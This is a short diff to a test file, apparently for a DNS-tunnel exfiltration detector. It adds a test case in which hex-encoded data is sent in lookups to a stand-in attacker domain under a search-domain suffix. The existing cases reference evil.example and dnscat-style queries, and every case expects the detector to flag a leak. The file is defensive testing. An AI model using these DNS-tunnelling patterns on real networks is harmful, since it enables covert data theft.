@@ -35,8 +35,9 @@ def lookups(name, count, gap=1, start=0, **options):
         lambda: lookups(lambda n: f"{n}.evil.example", 18, kind="TXT"),
         lambda: lookups(lambda n: f"dnscat.{noise(n, 17).hex()}", 18, kind="MX"),
         lambda: joined(lookup(n, "orders.evil.example", "TXT", coded(n, 80)) for n in range(20)),
+        lambda: lookups(lambda n: f"{noise(n, 17).hex()}.evil.com.office.example", 18, kind="MX"),
     ],
-    ids=["long", "slow", "resolved", "short hex", "numbered", "no domain", "downwards"],
+    ids=["long", "slow", "resolved", "short hex", "numbered", "no domain", "downwards", "search domain"],
 )
 def test_dns_tunnels(frames):
     assert accused(frames()) == LEAK
